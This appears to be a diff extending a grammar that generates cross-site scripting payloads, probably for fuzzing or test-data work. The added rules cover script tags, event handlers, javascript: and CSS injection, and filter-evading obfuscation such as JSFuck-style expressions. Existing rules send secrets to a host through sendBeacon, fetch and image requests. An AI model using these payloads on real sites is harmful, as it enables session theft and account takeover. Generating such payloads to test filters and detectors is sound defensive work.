@@ -5,6 +5,7 @@ RULES = {
         «breakout?»«markup»¦«breakout?»«markup»¦«breakout?»«markup»¦«breakout?»«script_tag»
         «in_attribute»¦«in_script»¦«in_script»¦«script_url»¦«bare_script»
         «lead?»«quote»>«defacement»
+        «number?»«dialog»(«number»)¦«obscure»«script_tail?»¦«breakout?»«styled»¦«breakout?»«markup»
     """,
     "quote": "'¦\"",
     "breakout": """
@@ -33,12 +34,15 @@ RULES = {
     "filler": """
         «gap»src=x¦«gap»src=«number»¦«gap»src="«word»"¦«gap»autofocus¦«gap»open¦«gap»id=«letter»
         «gap»«word»="«word»"¦«gap»href=#¦«gap»tabindex=1¦«gap»style=display:block¦«gap»src
+        «gap»«number»='«number»'¦«gap»«letter»="«mark»"¦«gap»contenteditable
     """,
     "handler": """
         on«event»=«js»¦on«event»=«js»¦on«event»="«js»"¦on«event»='«js»'¦on«event» = «js»
         on«event»=«word»
+        on«event»=«lead»¦on«event»=«dialog»`«number?»`
     """,
     "markup": """
+        <«letter»«filler?»«gap»on«letters»=«lead»«tag_end?»
         <«tag»«filler?»«filler?»«gap»«handler»«filler?»«tag_end»
         <«tag»«filler?»«gap»«handler»«tag_end»¦<«tag»«filler?»«gap»«handler»«tag_end»
         <«tag»«filler?»«gap»«url_attribute»=«script_url»«tag_end»
@@ -46,11 +50,13 @@ RULES = {
         <«embedder»«gap»«url_attribute»=«remote»«tag_end»¦<iframe srcdoc="«script_tag»">
         <«tag» style="«word»:expression(«js»)">
     """,
+    "clutter": "/*«word?»*/¦+-¦~¦«mark»«mark»¦«clutter»«clutter»¦«word»=«number»;¦↵",
     "embedder": "iframe¦iframe¦embed¦object¦base¦frame",
     "url_attribute": "href¦href¦src¦src¦action¦formaction¦data¦xlink:href¦to¦values",
     "tag_end": ">¦>¦>¦/>¦␣¦//¦>«word»</«tag»>",
     "remote": "«link»¦\"«link».js\"¦//«host»¦'//«host»/«letter».js'¦data:,«js»",
     "script_tag": """
+        <script«filler?»>«clutter»«js»«clutter?»</script>
         <script>«js»</script>¦<script>«js»;«js»</script>¦<script>«js»¦<script «word»>«js»</script >
         <script«gap»src=«remote»></script>¦<script type="text/javascript">«js»</script>
         <script>«word»</script>¦<scr<script>ipt>«js»</scr</script>ipt>
@@ -75,7 +81,7 @@ RULES = {
     "script_url": """
         javascript:«js»¦javascript:«js»¦javascript:«js»//¦java↵script:«js»¦java script:«js»
         javascript://«word»↵«js»¦vbscript:msgbox(«argument»)¦data:text/html;base64,«base64»
-        data:text/html,«script_tag»
+        data:text/html,«script_tag»¦javascript:«clutter»«js»¦livescript:«js»
     """,
     "bare_script": "«sink»¦«sink»;¦«theft»",
     "js": "«js_call»¦«js_call»¦«js_call»¦«theft»¦«word»(«argument?»)¦«word».«word»(«argument?»)",
@@ -89,6 +95,7 @@ RULES = {
         [«number»].«mapper»(«dialog»)¦«dialog»?.(«argument»)¦«runner»(«code»)¦«runner»(«code»)
         Function(«code»)()¦import('//«host»')¦document.write(«argument»)
         []["filter"]["constructor"](«code»)()¦onerror=«dialog»;throw «number»
+        «obscure»¦«dialog»`«number?»`¦[«dialog»][0](«argument»)¦eval(«letter»+«letter»)
     """,
     "mapper": "map¦find¦forEach¦some¦filter",
     "runner": "eval¦eval¦setTimeout¦setInterval",
@@ -108,5 +115,19 @@ RULES = {
         location=«exfiltration»¦document.location=«exfiltration»¦new Image().src=«exfiltration»
         window.location.href=«exfiltration»¦navigator.sendBeacon('//«host»',«secret»)
         fetch(«exfiltration»)¦$.getScript('//«host»/«letter».js')¦window.open(«exfiltration»)
+    """,
+    "styled": """
+        <«tag» style="«word»:url(«script_url»)">¦<«tag» style="behavior: url(«word».htc);">
+        <style>@import«space?»'«link»';</style>¦<link rel="«word»" href="«link»">
+        <meta http-equiv="refresh" content="0;url=«script_url»">¦<meta charset="«word»">
+        <«tag» style="-moz-binding:url(«link»)">¦<object type="«media_type»" data="«link»">
+    """,
+    "obscure": """
+        «global»['«letters»'+'«letters»'](«global»['«letters»'+'«letters»']['«letters»'+'«letter»'])
+        «global»[«riddle»+«riddle»](«riddle»)¦[][«riddle»+«riddle»][«riddle»](«argument»)()
+        «global»[/«letters»/.source+/«letters»/.source](«number»)¦«global»[«number»..toString(30)](1)
+    """,
+    "riddle": """
+        (![]+[])[+!+[]]¦(!![]+[])[+[]]¦([][[]]+[])[!+[]+!+[]]¦({}+[])[+!![]]¦«riddle»+«riddle»
     """,
 }
